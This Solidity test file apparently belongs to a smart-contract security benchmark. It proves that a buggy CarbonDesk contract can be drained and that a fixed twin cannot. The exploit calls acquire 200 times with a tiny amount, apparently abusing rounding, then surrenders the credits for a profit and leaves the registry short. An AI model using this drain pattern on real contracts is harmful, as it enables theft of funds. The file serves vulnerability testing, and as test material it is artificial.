// SPDX-License-Identifier: MIT
pragma solidity 0.8.28;

import "../CarbonDesk.sol";
import {Target as Fixed} from "../CarbonDesk.fixed.sol";

interface Vm { function prank(address) external; function warp(uint256) external; }

contract CarbonDeskProof {
    Vm constant vm = Vm(0x7109709ECfa91a80626fF3989D68f67F5b1DD12D);

    function test_loss_on_buggy() external { require(harmed(new Target()), "no loss"); }
    function test_no_loss_on_twin() external { require(!harmed(Target(address(new Fixed()))), "loss"); }

    function harmed(Target t) internal returns (bool) {
        (CreditRegistry r, Coin euro) = (t.registry(), t.euro());
        t.faucet();
        euro.approve(address(r), type(uint256).max);
        for (uint256 i; i < 200; i++) r.acquire(address(this), 238e12);
        r.surrender(r.credits(address(this)));
        return euro.balanceOf(address(this)) > 2500e2 + 190 && euro.balanceOf(address(r)) < r.valueOf(r.circulating());
    }
}
